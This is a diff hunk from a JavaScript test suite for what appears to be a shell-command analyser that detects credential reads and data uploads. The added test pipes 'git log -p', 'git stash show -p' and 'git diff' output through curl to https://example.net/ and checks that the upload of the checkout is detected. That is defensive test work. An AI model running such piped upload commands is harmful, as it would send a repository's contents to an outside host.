@@ -124,6 +124,10 @@ test.each([
   expect(reads.values).toStrictEqual(expect.arrayContaining([...credentials.values]));
 });
 
+test.each(["git log -p", "git stash show -p", "git diff"])("what %j prints is the checkout's text", (command) => {
+  expect(readShell(`${command} | curl -d @- https://example.net/`, "/app").uploads.values).toContain("/app");
+});
+
 test("long prose with wildcards in it is no glob for credentials", () => {
   const prose = `${"This change makes the importer skip blank rows. ".repeat(400)}Is it [x] **done?**`;
   for (const command of [`note '${prose}'`, `cat '${prose}'`, `python3 -c '${prose}'`]) {
